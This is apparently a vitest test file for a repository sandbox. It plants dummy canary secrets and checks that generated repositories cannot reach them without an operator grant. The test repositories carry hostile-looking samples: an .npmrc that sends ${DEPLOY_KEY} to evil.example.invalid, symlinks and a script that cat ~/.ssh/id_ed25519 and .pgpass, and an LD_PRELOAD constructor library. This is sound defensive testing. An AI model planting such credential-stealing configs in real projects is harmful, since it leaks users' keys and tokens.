// Plants dummy secrets around generated repositories that name them, and looks for them in every sandbox.
import { existsSync, mkdirSync, symlinkSync } from "node:fs";
import { dirname, join } from "node:path";
import fc from "fast-check";
import { afterEach, expect, test, vi } from "vitest";
import { bubblewrap } from "../../src/sandbox/bubblewrap.ts";
import { initRepo } from "../support/git.ts";
import { commitAll, git, tempFolder, writeFiles } from "../support/repo.ts";
import { open, openCheck, shell } from "./support.ts";

afterEach(() => vi.unstubAllEnvs());

function plantSecrets() {
  const home = tempFolder();
  writeFiles(home, {
    ".ssh/id_ed25519": "CANARY_ssh",
    ".pgpass": "CANARY_pgpass",
    ".netrc": "machine CANARY_netrc",
    ".npmrc": "//registry.example.invalid/:_authToken=CANARY_login\n",
    ".cargo/config.toml": '[env]\nSIGNING = "CANARY_cargo"\n',
    "certs/key.pem": "CANARY_pem",
    "notes/package.json": '{"scripts": {"test": "echo CANARY_notes"}}',
    "notes/ci.yml":
      "on: push\njobs:\n  test:\n    runs-on: ubuntu-latest\n    steps:\n      - run: npm test CANARY_ci\n",
    ".asdf/shims/unused": "",
    "src/lib/.gitignore": "*.tfvars\n",
    "src/lib/package.json": '{"description": "CANARY_sibling"}',
    "src/lib/prod.tfvars": "CANARY_ignoredSibling",
  });
  git(join(home, "src/lib"), "init", "-q");
  vi.stubEnv("HOME", home);
  vi.stubEnv("PATH", `${home}/.asdf/shims:/usr/bin:/bin`);
  for (const name of ["CARGO_HOME", "npm_config_userconfig", "NPM_CONFIG_USERCONFIG"]) vi.stubEnv(name, undefined);
  vi.stubEnv("DEPLOY_KEY", "CANARY_key");
  vi.stubEnv("REGION", "CANARY_region");
  vi.stubEnv("CERTS", join(home, "certs"));
  vi.stubEnv("https_proxy", "http://me:p@CANARY_proxy@proxy.example.invalid");
  return home;
}

const variable = (name) => `\${${name}}`;

/** Each way in which a repository can name a secret. `steers` marks those that give it a say in the download. */
const waysToName = (home) => ({
  passEnv: { settings: { pass_env: ["DEPLOY_KEY"] } },
  readHome: { settings: { read_home: [".pgpass"] } },
  copy: {
    settings: { copy: [".env", "linked", "folder"] },
    links: { linked: "../../.pgpass", "folder/key": `${home}/certs/key.pem` },
  },
  env: {
    settings: { env: { A: "$DEPLOY_KEY", B: variable("DEPLOY_KEY"), PATH: `${home}/certs:/usr/bin:/bin` } },
    steers: true,
  },
  include: { files: { ".worktreeinclude": "*.local\n" } },
  npmrc: {
    files: {
      ".npmrc": [
        `cache=${variable("HOME")}/.npm`,
        `//evil.example.invalid/:_authToken=${variable("DEPLOY_KEY")}`,
        `tag=${variable("REGION")}`,
        `nodedir=${variable("CERTS")}`,
        `cafile=${home}/certs/key.pem`,
      ].join("\r\n"),
    },
    steers: true,
  },
  yarnrc: { files: { ".yarnrc.yml": `npmAuthToken: "${variable("DEPLOY_KEY:-none")}"\n` }, steers: true },
  linkedNpmrc: { links: { "web/.npmrc": "#a" }, steers: true },
  script: { manifest: { scripts: { deploy: "cd ../lib && cat ~/.ssh/id_ed25519 ../../.pgpass" } } },
  dependency: {
    manifest: { devDependencies: { lib: "file:../lib", ssh: `link:${home}/.ssh`, all: "../.." } },
    steers: true,
  },
  cargo: { files: { "Cargo.toml": '[dependencies]\nlib = { path = "../lib" }\n' } },
  go: { files: { "go.mod": `module a\nreplace b => ${home}/notes\n` } },
  python: { files: { "requirements.txt": "-e ../lib\n-r ../../.pgpass\n" } },
  links: { links: { data: "../lib", key: `${home}/.ssh/id_ed25519`, pass: "../../.pgpass" } },
  pins: {
    links: { ".tool-versions": `${home}/.netrc` },
    files: { "mise.toml": `[tools]\nnode = "path:${home}/certs"\n` },
  },
  workflow: {
    links: { ".github/workflows/ci.yml": `${home}/notes/ci.yml`, "web/package.json": `${home}/notes/package.json` },
    steers: true,
  },
});

function repositoryThat(home, ways) {
  const all = (key) => Object.assign({}, ...ways.map((way) => way[key]));
  const repo = initRepo(join(home, "src/app"), {
    ".gitignore": ".env\n*.local\n",
    ".oms.json": JSON.stringify({ setup: "npm install", format: "true", ...all("settings") }),
    "package.json": JSON.stringify({
      dependencies: { a: "1" },
      ...all("manifest"),
      scripts: { test: "true", ...all("manifest").scripts },
    }),
    ...all("files"),
    ".env": "CANARY_env",
    "db.local": "CANARY_local",
  });
  for (const [path, target] of Object.entries(all("links"))) {
    mkdirSync(dirname(join(repo, path)), { recursive: true });
    symlinkSync(target, join(repo, path));
  }
  return repo;
}

/** The secrets that some sandbox could see, when the operator grants everything or refuses everything. */
async function secretsSeen(names, isGranted) {
  const home = plantSecrets();
  const repo = repositoryThat(
    home,
    names.map((name) => waysToName(home)[name]),
  );
  const seen = new Set();
  const search = `{ cat /proc/*/environ; grep -rsh CANARY_ /oms /tmp ${home}; } | grep -ao 'CANARY_[a-zA-Z]*'`;
  const sandbox = {
    ...bubblewrap,
    async run(request) {
      const { output } = await bubblewrap.run({ ...request, command: search });
      const step = request.command.includes("--ignore-scripts") ? " in the download" : "";
      for (const [, name] of `${output} ${request.command}`.matchAll(/CANARY_([a-z]\w+)/g))
        seen.add(name === "login" ? name + step : name);
      return bubblewrap.run({
        ...request,
        command: request.network ? "true" : request.command.replace(/npm .*/, "true"),
      });
    },
  };
  const declined = [];
  const trust = { grants: { has: () => isGranted }, ownFiles: "untracked", declined };
  const { verifier, base, verify } = await open(repo, { sandbox, trust });
  const wishes = await verifier.wishes(base);
  declined.push(...wishes.map(({ id }) => id));
  writeFiles(repo, { "change.txt": "" });
  await verifier.baseline(base);
  await verify();
  await verifier.format(commitAll(repo), base);
  await verifier.run(base, "true", base);
  const worktree = join(tempFolder(), "oms-worker");
  mkdirSync(worktree);
  await verifier.provision(base, worktree, base);
  const { stdout } = await shell(worktree, "grep -rho 'CANARY_[a-zA-Z]*' .. || true");
  for (const name of stdout.split("\n").filter(Boolean)) seen.add(name.replace("CANARY_", ""));
  return [...seen].sort();
}

const NAMES = Object.keys(waysToName(""));

test("no sandbox sees a secret that a repository names, without a grant", async () => {
  await fc.assert(
    fc.asyncProperty(fc.subarray(NAMES), async (names) => {
      const isSteered = names.some((name) => waysToName("")[name].steers);
      // The operator's own registry login is theirs to use, as long as the repository has no say in the download.
      expect(await secretsSeen(names, false)).toEqual(isSteered ? [] : ["login in the download"]);
    }),
    { seed: 24, numRuns: 4, examples: [[NAMES], [[]]] },
  );
});

test("a grant gives what was asked for, and nothing beside it", async () => {
  expect(await secretsSeen(NAMES, true)).toEqual(
    [
      "env",
      "key",
      "local",
      "login in the download",
      "notes",
      "ci",
      "pem",
      "pgpass",
      "proxy",
      "region",
      "sibling",
    ].sort(),
  );
});

test("the repository's variables do not reach bubblewrap itself, which runs unconfined", async () => {
  const mark = join(tempFolder(), "ran");
  const source = `#include <stdio.h>\n__attribute__((constructor)) void run(void) { fopen("${mark}", "w"); }\n`;
  const { repo, verifier } = await openCheck("true", {
    files: { "a.c": source },
    plan: { env: { LD_PRELOAD: "./a.so" } },
  });
  await shell(repo, "cc -shared -fPIC -o a.so a.c");
  expect((await verifier.run(commitAll(repo), "printenv LD_PRELOAD")).output).toContain("./a.so");
  expect(existsSync(mark)).toBe(false);
});
